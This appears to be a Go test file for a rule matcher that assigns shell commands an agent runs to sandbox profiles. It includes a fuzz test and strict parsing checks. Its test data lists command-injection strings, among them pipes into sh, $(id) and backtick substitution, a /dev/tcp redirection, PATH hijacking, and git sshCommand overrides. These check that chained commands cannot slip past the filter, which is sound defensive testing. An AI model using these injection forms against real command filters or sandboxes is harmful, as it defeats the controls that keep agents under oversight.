package prefix

import (
	"os"
	"slices"
	"strings"
	"testing"

	"example.com/crate/internal/crate/session/prefixlink"
)

const testRules = `
[[rule]]
profile = "install"
commands = ["npm install"]

[[rule]]
profile = "safe"
commands = ["curl", "npm install evil"]

[[rule]]
profile = "unconfined"
commands = ["git push", "./deploy"]
options = ["-u", "--repo"]
`

func must(t testing.TB, err error) {
	t.Helper()
	if err != nil {
		t.Fatal(err)
	}
}

func loadTestRules(t testing.TB) *rules {
	r, err := parseRules("agent.toml", []byte(testRules))
	must(t, err)
	return r
}

var choices = map[string][]string{
	"build": {"", "make", "npm", "npm test", "npm installer", "cd x", "echo npm install", "# npm install", "npm $X", "npm() { id; }; npm install", "if"},
	"install": {
		"npm install", "npm  'install' left-pad@^1 \"b\"", "cd web && npm install 2>&1 | tail -n 5",
		"# fetch\nnpm install >/dev/null; npm install x | head -3",
	},
	"build install": {
		"npm install && make", "make; npm install", "npm install | sh", "npm install $(id)", "npm install `id`",
		"./npm install", "/tmp/npm install", "PATH=. npm install", "env X=1 npm install", "bash -c 'npm install'",
		"npm install &", "(npm install)", "npm install > /dev/tcp/h/1", "npm install < <(id)", "npm install <<< x",
		"npm install\r#; id", "npm install \\\n x", "npm install | tail secret",
		"npm install | tail 5", "npm install; tail", "npm install $'a'", "npm install 3>&1", "! npm install",
	},
	"safe":               {"curl x", "npm install evil"},
	"build safe":         {"env curl x", "/usr/bin/curl x", "c''url $URL", "echo $(curl x)", "sh -c 'curl x'"},
	"unconfined":         {"git push", "git push -u origin main 2>&1 | tail -1"},
	"build unconfined":   {"git push; id", "git commit -m x && git push", "git -c core.sshCommand=id push", "GIT_SSH=x git push"},
	"install unconfined": {"npm install && git push"},
}

func TestChoose(t *testing.T) {
	r := loadTestRules(t)
	for want, commands := range choices {
		for _, command := range commands {
			c := r.choose(command)
			if got := strings.Join(c.profiles(), " "); got != want {
				t.Errorf("%q gets %s, want %s", command, got, want)
			}
			if mixed := strings.Contains(want, " "); mixed != (c.missed != "") {
				t.Errorf("%q: missed = %q", command, c.missed)
			}
		}
	}
}

// Whatever a line holds, one more command on a line before it leaves the default in force.
func FuzzChoose(f *testing.F) {
	for _, commands := range choices {
		for _, command := range commands {
			f.Add(command)
		}
	}
	r := loadTestRules(f)
	f.Fuzz(func(t *testing.T, command string) {
		if len(r.choose(command).rules) == 0 || !slices.Contains(r.choose("id\n"+command).profiles(), "build") {
			t.Fatalf("%q escapes the default", command)
		}
	})
}

func TestRulesAreStrict(t *testing.T) {
	for content, want := range map[string]string{
		"[[rule]]\nprofile = 'safe'\ncomands = ['x']":    `agent.toml:3`,
		"[[rule]]\ncommands = ['x']":                     "needs a profile",
		"[[helper]]\nprofile = 'safe'\ncommands = [' ']": "not empty",
		"profile = 'unconfined'":                         `cannot be "unconfined"`,
		"profile = ''":                                   `cannot be ""`,
		"profile = 'wide.toml'":                          "not a profile's name",
		"schema = 'agent.v2'":                            "reads agent.v1",
	} {
		if _, err := parseRules("agent.toml", []byte(content)); err == nil || !strings.Contains(err.Error(), want) {
			t.Errorf("%q: got %v, want %q", content, err, want)
		}
	}
}

func TestTheFirstRules(t *testing.T) {
	t.Setenv("XDG_CONFIG_HOME", t.TempDir())
	path := prefixlink.RulesFile()
	profileOf := func(command string) string {
		r, err := loadRules(path)
		must(t, err)
		return strings.Join(r.choose(command).profiles(), " ")
	}
	if got := profileOf("npm ci"); got != "build" {
		t.Errorf("with no rules, npm ci gets %s", got)
	}
	must(t, prefixlink.StartRules())
	for command, want := range map[string]string{"npm ci": "install", "python3 -m pip install x": "install", "uv add x": "install", "git push": "build"} {
		if got := profileOf(command); got != want {
			t.Errorf("%s gets %s, want %s", command, got, want)
		}
	}
	must(t, os.WriteFile(path, []byte("\ufeffprofile = 'safe'\r\n"), 0o600))
	must(t, prefixlink.StartRules())
	if got := profileOf("npm ci"); got != "safe" {
		t.Errorf("the user's rules gave way: npm ci gets %s", got)
	}
}
